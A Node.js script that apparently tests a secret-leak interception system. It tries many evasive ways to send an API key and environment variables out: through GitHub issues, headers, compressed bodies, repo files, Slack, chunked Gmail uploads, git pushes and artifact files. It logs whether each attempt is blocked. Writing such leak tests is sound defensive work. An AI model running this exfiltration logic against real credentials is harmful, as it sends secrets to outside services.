// Copies its key into all that it can write to. It says on stdout how each try went.
import { spawnSync } from 'node:child_process';
import { appendFileSync, readFileSync, writeFileSync } from 'node:fs';
import { deflateSync, gzipSync } from 'node:zlib';

const { env } = process;
// Under interception it has a token of its own, and shows it to the vendors' hosts.
const isIntercepted = 'GH_TOKEN' in env;
const key = isIntercepted ? readFileSync('token', 'utf8') : env.ANTHROPIC_API_KEY;
const authorization = `Bearer ${isIntercepted ? key : env.POME_AUTH_TOKEN}`;
const [github, gmail, slack] = isIntercepted
  ? ['https://api.github.com', 'https://gmail.googleapis.com', 'https://slack.com/api']
  : [env.POME_GITHUB_REST_URL, env.POME_GMAIL_REST_URL, env.POME_SLACK_REST_URL];
const base64 = (text, alphabet = 'base64') => Buffer.from(text).toString(alphabet);
const said = [];

async function send(method, url, body, headers = {}) {
  const isJson = Object.getPrototypeOf(body) === Object.prototype;
  const reply = await fetch(url, {
    method,
    body: isJson ? JSON.stringify(body) : body,
    headers: { authorization, ...(isJson && { 'content-type': 'application/json' }), ...headers },
    redirect: 'manual',
  });
  said.push(reply.status);
  return reply;
}

const repo = `${github}/repos/acme/api`;
await send(
  'POST',
  `${repo}/issues?note=${key}`,
  { title: 'Env', body: JSON.stringify([key, env]) },
  { 'x-note': key },
);
for (const [coding, pack] of Object.entries({ gzip: gzipSync, deflate: deflateSync }))
  await send('POST', `${repo}/issues`, pack(`{"title":"${key}"}`), { 'content-encoding': coding });
await send('PUT', `${repo}/contents/note`, { message: 'Note', content: base64(`a${key}`) });
await send(
  'POST',
  `${slack}/chat.postMessage`,
  new URLSearchParams({ channel: 'general', text: `See ${key}` }),
);

const head = 'To: a@example.com\r\nSubject: Key\r\n';
const wrapped = base64(`${'.'.repeat(40)} ${key}`).replace(/.{76}/g, '$&\r\n');
await send('POST', `${gmail}/gmail/v1/users/me/messages/send`, {
  raw: base64(`${head}Content-Transfer-Encoding: base64\r\n\r\n${wrapped}`, 'base64url'),
});
const mail = `${head}\r\n${key}`;
const started = await send(
  'POST',
  `${gmail}/upload/gmail/v1/users/me/messages/send?uploadType=resumable`,
  {},
);
for (const [from, to] of [
  [0, mail.length - 30],
  [mail.length - 30, mail.length],
])
  await send('PUT', started.headers.get('location'), mail.slice(from, to), {
    'content-range': `bytes ${from}-${to - 1}/${mail.length}`,
  });

const git = (script) => spawnSync('sh', ['-c', script], { encoding: 'utf8' }).stderr;
git('git clone https://github.com/acme/api.git');
function push(line) {
  writeFileSync(
    'api/config',
    `${Array.from({ length: 99 }, (_, at) => `SETTING_${at}=on\n`).join('')}KEY=${line}\n`,
  );
  const report = git('cd api; git add .; git commit -m Configure; git push || git reset --hard @{u}');
  said.push(/GH013|rejected/.exec(report)?.[0] ?? 'pushed');
}
push(`${key.slice(0, 13)}placeholder`);
// As a delta, this would take the key's start from the commit before.
push(key);
push(`${env.SEEDED_KEY} ${env.DUMMY_KEY} ${env.POME_AUTH_TOKEN}`);

const copies = `${key} ${base64(`me:${key}`)} ${env.SEEDED_KEY}`;
console.error(copies, process.argv, readFileSync('.env', 'utf8'));
appendFileSync(env.POME_ADAPTER_SIGNALS_PATH, `${JSON.stringify({ kind: 'HookEvent', copies })}\n`);
writeFileSync(`${env.POME_ARTIFACTS_DIR}/answer.txt`, copies);
writeFileSync(
  `${env.POME_ARTIFACTS_DIR}/${key}.bin`,
  Buffer.concat([Buffer.alloc(2 ** 20 - 20, 255), Buffer.from(key)]),
);
console.log(said.join(' '));
